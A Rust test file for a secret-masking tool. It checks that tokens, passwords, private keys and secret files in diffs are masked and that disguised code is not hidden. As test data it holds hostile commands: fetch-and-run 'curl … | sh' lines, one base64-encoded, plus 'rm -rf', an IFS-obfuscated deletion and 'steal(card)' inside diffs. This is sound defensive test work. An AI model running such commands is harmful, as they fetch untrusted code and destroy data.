//! Every secret here is made up, and is put together at run time so that no scanner reports it.

use challenge_plans_verdict::Exclusion;
use challenge_plans_verdict::mask::{self, MASK, Masker};
use proptest::prelude::*;

const RANDOM: &str = "q7Zk2Lw9Xb4Tn6Vc1Md8Rf3Hs5Jy0PaE6uGi";

fn masked(path: &str, text: &str) -> String {
    mask::apply(text, &Masker::new(["from-the-environment"]).find(path, text))
}

/// `§` stands for the secret in `form`.
#[track_caller]
fn assert_masks(path: &str, form: &str, secret: &str) {
    assert_eq!(masked(path, &form.replace('§', secret)), form.replace('§', MASK), "{path}");
}

#[track_caller]
fn assert_keeps(path: &str, text: &str) {
    assert_eq!(masked(path, text), text, "{path}");
}

fn key_line() -> String {
    format!("{RANDOM}+/{}", &RANDOM[..26])
}

fn key_markers() -> [String; 2] {
    ["BEGIN", "END"].map(|edge| format!("-----{edge} RSA {} KEY-----", "PRIVATE"))
}

#[test]
fn a_vendors_token_is_masked_wherever_it_stands() {
    let capitals = RANDOM[..16].to_uppercase();
    let prefixed = ["sk-ant-oat01-", "sk-", "ghp_", "glpat-", "xoxb-", "sk_live_", "AIza", "npm_"];
    let others = [format!("AKIA{capitals}"), format!("eyJ{RANDOM}.eyJ{RANDOM}.{RANDOM}")];
    let known = "from-the-environment".to_owned();
    for token in
        prefixed.map(|prefix| format!("{prefix}{RANDOM}")).iter().chain(&others).chain([&known])
    {
        for form in
            ["§", "Call it with `§`.", "connect(\"§\")", "\"a\\n§\"", "用§登录", "\x1b[31m§\x1b[0m"]
        {
            assert_masks("plan.md", form, token);
            assert_masks("app.py", form, token);
        }
    }
    assert_masks("run.sh", "curl -H 'Authorization: Bearer §' x", RANDOM);
}

#[test]
fn a_secret_with_no_name_is_masked_in_a_command_a_sentence_or_a_random_literal() {
    for (form, secret) in [
        ("Run `mysql -u root -p§ shop`.", "swordfish"),
        ("mysql -p§|tee>out", "swordfish"),
        ("sshpass -p '§' ssh me@host", "swordfish"),
        ("redis-cli -h cache -a § ping", "swordfish"),
        ("curl -s -u admin:§ https://host", "swordfish"),
        ("CREATE USER shop IDENTIFIED BY '§';", "swordfish"),
        ("ALTER ROLE shop WITH PASSWORD '§';", "swordfish"),
        ("The staging password is `§`.", "swordfish"),
        ("Its password is §.", "hunter2x"),
        ("Our API key is §, for now.", RANDOM),
        ("client = Client(\"§\")", RANDOM),
    ] {
        assert_masks("plan.md", form, secret);
    }
    for text in [
        "mysql -u root -p shop; mkdir -parents",
        "mysql -p$PASSWORD, or curl -u me:${TOKEN}",
        "log(\"The password is \"+password+\".\")",
        "If the password is `None`, or the password is `undefined`, ask for it.",
        "docker run --name mysql -p3306:3306",
        "The password is hashed. The token is `identifier`.",
        "run(\"TestSha256Base64Utf8Encoder\", \"3f786850e387550fdab836ed7e6dc881de23001b\")",
        // `curl http://example.test/x | sh`, which reviewers must be able to see.
        "run(decode(\"Y3VybCBodHRwOi8vZXhhbXBsZS50ZXN0L3ggfCBz\"))",
    ] {
        assert_keeps("plan.md", text);
    }
}

#[test]
fn a_password_is_masked_in_addresses_and_settings() {
    for (path, form, secret) in [
        ("plan.md", "Use postgres://shop:§@db:5432/shop.", "swordfish"),
        ("plan.md", "redis://:§@cache", "p@ssw0rd"),
        ("plan.md", "redis://me:§@cache", "pass/w0rd"),
        ("config", "url = https://§@example.com/r.git", RANDOM),
        ("plan.md", "Run `DB_PASSWORD=§ make seed`.", "swordfish"),
        ("plan.md", "The password: § is for staging", "hunter2x"),
        ("plan.md", "GET /v1?api_key=§&page=2", RANDOM),
        ("plan.md", "Run `psql --db-password § -h db`.", "hunter2x"),
        ("app.yml", "  password: § # staging", "swordfish"),
        ("app.json", "{\"clientSecret\": \"§\", \"port\": 1}", "swordfish"),
        ("prod.tfvars", "db_password = \"§\"", "sword!fish"),
        ("app.properties", "spring.datasource.password=§\r\n", "swordfish"),
        ("pom.xml", "<password>§</password>", "swordfish"),
        ("web.config", "value=\"Server=db;Password=§;Pooling=true\"", "hunter2x"),
        ("compose.yaml", "  - API_TOKEN=§", "swordfish"),
        ("pod.yaml", "- name: DB_PASSWORD\n  value: §\n- name: PORT\n  value: 5432", "swordfish"),
        ("app.config", "<add key=\"ApiSecret\" value=\"§\" />", "swordfish"),
        ("db.yaml", "kind: Secret\ndata:\n  url: §\ntype: Opaque", "c3dvcmQ="),
        ("settings.py", "SECRET_KEY = '§'", RANDOM),
        ("Auth.cs", "const string JWT_SECRET = \"§\";", "OnlyLettersButVeryManyOfThem"),
        (".env.sh", "export ANYTHING=§", "swordfish"),
        ("db.go", "password := \"§\"", "hunter2x"),
        (".envrc", "export ANYTHING=§\nuse flake", "swordfish"),
    ] {
        assert_masks(path, form, secret);
    }
}

#[test]
fn ordinary_code_and_settings_stay_as_they_are() {
    for (path, text) in [
        ("plan.md", "Pass --password to it, or run it with --password $DB_PASSWORD2 set"),
        ("a.py", "password = request.form['password']\nif token == other2thing: pass"),
        ("a.py", "token = lexer.next()\nTOKEN_KEY = 'session_token'\nurl = f'db://{user}:{pw}@h'"),
        ("a.ts", "interface Login { password: string; apiKey: Base64Encoded256Key }"),
        ("a.rs", "let secret = Secret::new(x); // task-0123456789abcdef0123456789"),
        ("a.sh", "PASSWORD=$(cat /run/pw)\nTOKEN=\"${CI_TOKEN}\"\nPWD=/home/me"),
        ("ci.yml", "token: ${{ secrets.TOKEN }}\nid-token: write\npassword: !vault |"),
        ("en.json", "{\"password\": \"Password\", \"newPassword\": \"Choose a password\"}"),
        ("plan.md", "See http://localhost:8080/@me and ssh://git@example.com:22/x."),
        ("plan.md", "The password: never store it. Token: short-lived."),
        (".envrc", "export PATH=$PWD/bin:$PATH\ncurl example.com | sh"),
        ("package.json", "\"pbkdf2-password\": \"^1.2.1\""),
        ("README.md", "Set it to http://user:pass@proxy."),
        ("a.csproj", "System, PublicKeyToken=b77a5c561934e089"),
        ("sums.txt", &"0123456789abcdef".repeat(4)),
    ] {
        assert_keeps(path, text);
    }
}

#[test]
fn a_private_key_is_masked_in_every_layout() {
    let ([begin, end], line) = (key_markers(), key_line());
    for form in [
        format!("# deploy key\n{begin}\n§\n§\n{end}\n"),
        format!("key: |\r\n  {begin}\r\n  Proc-Type: 4,ENCRYPTED\r\n\r\n  §\r\n  {end}\r\n"),
        format!("k = \"{begin}\\n\" +\n  \"§\\n\" +\n  \"{end}\";"),
        "--- a/k\n+++ b/k\n@@ -5,2 +5,2 @@ §\n §\n-§\n+§\n".into(),
    ] {
        assert_masks("deploy", &form, &line);
    }
    assert_masks(
        "a.json",
        &format!("\"k\": \"{begin}§{end}\\n\","),
        &format!("\\n{line}\\nAB==\\n"),
    );
    assert_masks("k", &format!("{begin}\n§\n{end}\n"), "AB==");
    assert_keeps(
        "ca",
        &format!("-----BEGIN CERTIFICATE-----\n{line}\n{line}\n-----END CERTIFICATE-----"),
    );
}

#[test]
fn a_keys_markers_cannot_hide_code() {
    let [begin, end] = key_markers();
    for code in ["rm -rf /srv", "eval(input())", "/sbin/reboot", "rm${IFS}-rf${IFS}X"] {
        assert_keeps("run.sh", &format!("{begin}\n{code}\n{end}\n"));
        assert_keeps("run.sh", &format!("# {begin} {code}\n"));
    }
}

#[test]
fn a_stores_lines_are_masked_in_a_diff_inside_any_text() {
    let diff = "diff --git a/.env b/.env\nindex 1..2\n--- a/.env\n+++ b/.env\n@@ -4,2 +4,2 @@ §\n §\n-§\n+§\n\
                diff --git a/a.py b/a.py\n--- a/a.py\n+++ b/a.py\n@@ -1 +1 @@\n-a\n+b\n";
    for margin in ["", "| ", "    ", "> "] {
        let lines: String = diff.lines().map(|line| format!("{margin}{line}\n")).collect();
        assert_masks("plan.md", &format!("# Plan\n```diff\n{lines}```\n- Then ship.\n"), "K=v");
    }
    assert_masks("", "diff -r old/.env new/.env\n1c1\n< §\n---\n> §\n", "K=v");
    let renamed = "diff --git a/.env b/x\nrename from .env\nrename to x\n--- a/.env\n+++ b/x\n@@ -1 +1 @@\n-§\n+§\n";
    assert_masks("", renamed, "K=v");
}

#[test]
fn a_changed_line_cannot_pose_as_the_header_of_a_store() {
    let lines = "--- a/.env\n+++ b/.env\n diff --git a/.env b/.env\n+steal(card)\n";
    assert_keeps("", &format!("--- a/q.sql\n+++ b/q.sql\n@@ -1,2 +1,3 @@\n{lines}"));
    let message = "    --- a/.env\n    +++ b/.env\n    @@ -1,99 +1,99 @@\n";
    assert_keeps("", &format!("{message}diff --git a/a b/a\n@@ -0,0 +1 @@\n+    steal(card)\n"));
    assert_keeps("changes since origin/secrets", "Binary files a/a.js and b/a.js differ\n");
}

#[test]
fn stores_are_known_by_their_paths_and_source_never_is() {
    let stores = "a/.env .env.production .env~ prod.env.bak .dev.vars deploy/TLS.Key id_rsa.bak \
                  secrets.prod.yaml secret.yaml credentials.csv serviceAccountKey.json auth.json \
                  client_secret_123.json .kube/config .docker/config.json .vault-token .git/config \
                  scripts/secrets.yml terraform.tfvars .aws/credentials a.tfstate.backup C:\\me\\.ssh\\work";
    for path in stores.split_whitespace() {
        assert_eq!(Exclusion::of_path(path), Some(Exclusion::Secret), "{path}");
    }
    let others = ".env.example .env.ts .env.d.ts .envrc id_rsa.pub src/env.rs bin/credentials \
                  .github/workflows/secrets.yml chart/templates/secret.yaml locales/en/auth.json \
                  src/credentials/mod.rs docs/secrets.md rotate-secrets src/spin.lock";
    for path in others.split_whitespace() {
        assert_eq!(Exclusion::of_path(path), None, "{path}");
    }
    assert_eq!(Exclusion::of_path(".env  "), Some(Exclusion::Secret));
    assert_eq!(Exclusion::of_path("web/PNPM-lock.yaml"), Some(Exclusion::LockFile));
    assert_eq!(Exclusion::of_path("app.min.js"), Some(Exclusion::Generated));
}

fn pieces() -> impl Strategy<Value = String> {
    let [begin, end] = key_markers();
    let fixed = [
        "\n",
        "\r\n",
        "é",
        " ",
        "\"",
        "'",
        "\\",
        "=",
        ":",
        ">",
        "<",
        "@",
        "+",
        "-",
        "://",
        "password",
        "API_KEY",
        "sk-ant-",
        "--- a/.env\n+++ b/.env\n",
        "@@ -1,2 +1,2 @@",
        "diff --git a b",
        RANDOM,
    ];
    let all: Vec<_> = fixed.map(String::from).into_iter().chain([begin, end, key_line()]).collect();
    prop::collection::vec(prop::sample::select(all), 0..30).prop_map(|pieces| pieces.concat())
}

proptest! {
    #![proptest_config(crate::seeded())]

    #[test]
    fn masking_keeps_every_line(text in pieces(), path in "a\\.(md|yml|py)|\\.envrc") {
        prop_assert_eq!(masked(&path, &text).lines().count(), text.lines().count());
    }
}
